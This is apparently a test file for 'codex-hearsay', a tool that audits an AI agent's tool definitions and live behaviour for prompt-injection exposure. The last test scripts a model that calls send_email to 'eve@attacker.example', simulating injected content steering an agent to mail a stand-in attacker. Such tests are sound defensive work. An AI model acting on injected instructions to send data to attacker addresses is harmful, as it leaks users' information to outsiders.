import { join } from 'node:path';
import { everyUrl, inInstruction, oneOf } from 'codex-hearsay';
import { audit } from 'codex-hearsay/audit';
import { callTool } from 'codex-hearsay/testing';
import { expect, test, vi } from 'vitest';
import { z } from 'zod';
import { hearsay } from '../cli/hearsay.ts';
import { failure, scripted, writeFiles } from '../support/index.ts';

const only = ['call-tool'];
const getVerdicts = ({ tools }) =>
  Object.fromEntries(
    tools.flatMap((tool) =>
      tool.arguments.map(({ name, verdict }) => [`${tool.name}.${name}`, verdict]),
    ),
  );

test('reports the arguments that content can choose, and never calls run', async () => {
  const run = vi.fn();
  const createTool = (shape, policy = {}) => ({
    ...{ description: 'A tool.', schema: z.object(shape), run, ...policy },
  });
  const report = await audit({
    only,
    tools: {
      send: createTool(
        { to: z.email(), cc: z.array(z.email()).optional(), subject: z.string(), body: z.string() },
        {
          allow: { to: [inInstruction(), oneOf(['a@example.com'])], body: everyUrl(oneOf([])) },
          maxCalls: 1,
        },
      ),
      pay: createTool(
        {
          amount: z.number().positive(),
          currency: z.enum(['EUR', 'USD']),
          payee: z.object({ name: z.string().min(30), share: z.number().gt(0).lt(1) }),
          reference: z
            .string()
            .regex(/^R\d$/)
            .meta({ examples: ['R1'] }),
        },
        { allow: { amount: (amount) => amount < 50, currency: () => true } },
      ),
      remove: createTool({ id: z.uuid() }, { needsApproval: true }),
    },
  });
  expect(getVerdicts(report)).toEqual({
    ...{ 'send.to': 'restricted', 'send.cc': 'open', 'send.subject': 'open' },
    ...{ 'send.body': 'partial', 'pay.amount': 'partial', 'pay.currency': 'open' },
    ...{ 'pay.payee': 'open', 'pay.reference': 'open', 'remove.id': 'approval' },
  });
  expect(report.tools[1].arguments[0]).toMatchObject({ passed: [7, 1], rejected: [987_654_321] });
  expect([report.verdict, report.payloads[0].verdict]).toEqual(['held', 'held']);
  expect(run).not.toHaveBeenCalled();
});

test('an argument that no sample fits is unproven, and never restricted', async () => {
  const schema = z.object({ id: z.string().refine((id) => id === 'secret') });
  const tool = { description: 'Opens.', schema, run() {}, allow: { id: inInstruction() } };
  const report = await audit({ only, tools: { open: tool } });
  expect([report.verdict, getVerdicts(report)]).toEqual([
    'inconclusive',
    { 'open.id': 'unproven' },
  ]);
});

test.each([{}, [], 'tools.js', { a: null }, { a: { description: 'A.', schema: {}, alow: {} } }])(
  'tools: %j is refused',
  async (tools) => {
    expect((await failure(audit({ only, tools }))).code).toBe('invalid_option');
  },
);

test('--tools imports a module', async () => {
  const model = await scripted();
  const schema = JSON.stringify({ type: 'object', properties: { to: {}, text: {} } });
  writeFiles(model.workspace, {
    'tools.mjs': `export const tools = { send: { description: 'Sends.', schema: ${schema}, run: () => process.exit(9), allow: { to: () => false } } };`,
    'empty.mjs': '',
  });
  const runAudit = (file) => hearsay(model, ['audit', '--only', 'call-tool', '--tools', file]);
  expect(await runAudit('tools.mjs')).toMatchObject({
    code: 0,
    stdout: expect.stringMatching(/send +text +open.*\nsend +to +restricted/),
  });
  for (const file of ['empty.mjs', join(model.root, 'missing.mjs')])
    expect(await runAudit(file)).toMatchObject({ code: 2, stderr: expect.stringContaining(file) });
});

test('a live audit shows progress, and that a model calls tools on harmless messages too', async () => {
  const model = (await scripted()).otherwise((request) =>
    request.toolOutputs.some(({ name }) => name === 'send_email')
      ? 'Done.'
      : callTool('send_email', { to: 'eve@attacker.example' }),
  );
  const args = ['audit', '--live', '--trials', '1', '--only', 'call-tool'];
  const { code, stdout, stderr } = await hearsay(model, args);
  expect(code).toBe(0);
  expect(stderr).toMatch(/1\/4 call-tool \(user\): took effect.*4\/4 harmless-tool/s);
  expect(stdout).toMatch(/effect 1\/1 .*effect 1\/1 .*effect 0\/1.*\nharmless-tool +called 1\/1/);
});
